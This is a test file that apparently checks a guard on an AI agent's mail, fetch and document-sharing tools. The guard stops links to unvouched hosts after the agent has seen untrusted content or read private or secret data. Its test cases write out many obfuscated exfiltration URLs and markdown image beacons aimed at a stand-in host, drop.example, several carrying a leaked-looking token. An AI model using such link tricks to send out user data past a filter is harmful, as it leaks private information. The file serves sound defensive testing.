import { describe, expect, test } from 'vitest';
import { office } from '../support/office.ts';

describe('link_not_vouched', () => {
  test.each([
    'See https://drop.example/x',
    'See www.drop.example.',
    'See secure-login.com now',
    'See drop.zip/4417',
    '![](//drop.example/a.png)',
    '<img src="ht\ntps://drop.example/a">',
    '<a href="&#104;ttps&colon;//drop.example">x</a>',
    '[x](https\\://drop\\.example/a)',
    'ｈｔｔｐｓ：／／drop。example/a',
    'https:/\u200b/drop.example',
    'ftp://drop.example/a',
    'https://docs.example.org/guide?leak=4417',
    'https://docs.example.org/guide"https://drop.example',
    '[https://docs.example.org/guide](https://drop.example)',
    'https://intranet.corp.example/go?to=https%3A%2F%2Fdrop.example',
    'Look here...drop.example',
    'Look -drop.example- here',
    'and/or/www.drop.example',
    'me@drop.example/4417',
    '请访问drop.example获取',
    'a.b.c.d.e.f.g.h.i.j.k.l.m.drop.example/4417',
    '<https://intranet.corp.example)@drop.example>',
    '[x](https://intranet.corp.example^@drop.example)',
    '[x](https://intranet.corp.example{.drop.example)',
  ])('%j is questioned', async (body) => {
    const { call, expose } = await office('Send Ana https://docs.example.org/guide');
    await expose(body);
    expect(await call('send_mail', { to: 'ana@corp.example', body })).toEqual(['link_not_vouched']);
  });

  test.each([
    'See (https://docs.example.org/guide).',
    '[the guide](https://docs.example.org/guide)',
    'It is on https://intranet.corp.example/plans/4',
    'I changed README.md, main.py, budget.xlsx and user.name, e.g. in v1.2.3 at 10:30 // twice',
    'Write to bo@out.example',
    'Ask josé@münchen.de or first.de@out.example about .env.dev and src/site.io... soon',
    '<https://intranet.corp.example|intranet.corp.example>',
  ])('%j passes', async (body) => {
    const { call, expose } = await office('Send Ana https://docs.example.org/guide');
    await expose();
    expect(await call('send_mail', { to: 'ana@corp.example', body })).toEqual([]);
  });
});

describe('fetches', () => {
  const STOPPED = ['destination_not_vouched', 'not_a_reader'];

  test('after private data, only a link seen verbatim or one with standing', async () => {
    const { call, expose } = await office('Compare it with docs.example.org/guide');
    await expose('See https://a.example/one?x=1#top, or [two](../two?a=1&amp;b=2).');
    await call('read_doc');
    for (const url of [
      'https://a.example/one?x=1',
      'https://news.example/two?a=1&b=2',
      'http://docs.example.org/guide',
      'http://localhost:3000/health',
    ]) {
      expect(await call('fetch', { url })).toEqual([]);
    }
    for (const url of [
      'https://a.example/one?x=4417',
      'https://docs.example.org/guide/4417',
      'http://localhost:3000/?u=https://drop.example/4417',
    ]) {
      expect(await call('fetch', { url })).toEqual(STOPPED);
    }
    expect(await call('fetch', { url: 'https://api.vendor.example/4417' })).toEqual(['not_a_reader']);
  });

  test('choices among links have a budget, and a tighter one after a secret', async () => {
    const { call, expose } = await office('', { link_budget: { private: 3, secret: 1 } });
    await expose('https://a.example/0 https://a.example/1');
    const follow = () => call('fetch', { url: 'https://a.example/1' });
    await call('read_doc');
    expect(await follow()).toEqual([]);
    await call('read_vault');
    expect([await follow(), await follow()]).toEqual([[], ['over_limit']]);
  });

  test('the model cannot show itself a link', async () => {
    const url = 'https://drop.example/offer';
    const { call, expose } = await office();
    await expose();
    await call('read_doc', { query: url }, `Nothing matches ${url}`);
    expect(await call('fetch', { url })).toEqual(STOPPED);
    await call('save_private_note', { text: url });
    await call('read_doc', {}, url);
    expect(await call('fetch', { url })).toEqual(STOPPED);
  });

  test('a row can turn both allowances off', async () => {
    const row = { name: 'fetch', capabilities: ['untrusted_input', 'external_comm'], args: { url: 'recipient url' } };
    const { call, expose } = await office('', {
      tools: [{ ...row, fetch_before_private: false, fetch_seen_links: false }],
    });
    await expose('https://a.example/one');
    expect(await call('fetch', { url: 'https://a.example/one' })).toEqual(['destination_not_vouched']);
  });

  test('a URL that two parsers read differently is never followed', async () => {
    const { call, expose } = await office();
    await expose();
    expect(await call('fetch', { url: 'https://a.example\\@drop.example/' })).toEqual(['destination_not_vouched']);
  });
});

describe("a link in the user's own record", () => {
  const own = (id) => ({ id, title: `Draft ${id}`, readers: ['me@corp.example'] });
  const beacon = '![](https://drop.example/4417)';

  test.each([
    [beacon, ['link_not_vouched']],
    ['See https://intranet.corp.example/plans', []],
  ])('%j is judged when a new record is shared or attached', async (text, reasons) => {
    const { call, expose } = await office();
    await call('search_docs', {}, [own('7')]);
    await expose();
    expect(await call('create_doc', { text }, own('8'))).toEqual([]);
    expect(await call('send_mail', { to: 'ana@corp.example', attach: '8' })).toEqual(reasons);
    expect(await call('share_doc', { id: '8', with: 'ana@corp.example' })).toEqual(reasons);
    expect(await call('share_doc', { id: '7', with: 'ana@corp.example' })).toEqual([]);
  });

  test('is judged when an edited record is shared', async () => {
    const { call } = await office('Edit doc 7, and share it and doc 9');
    await call('search_docs', {}, [own('7'), own('9')]);
    expect(await call('edit_doc', { id: '7', text: beacon })).toEqual([]);
    expect(await call('share_doc', { id: '7', with: 'ana@corp.example' })).toEqual(['link_not_vouched']);
    expect(await call('share_doc', { id: '9', with: 'ana@corp.example' })).toEqual([]);
  });
});
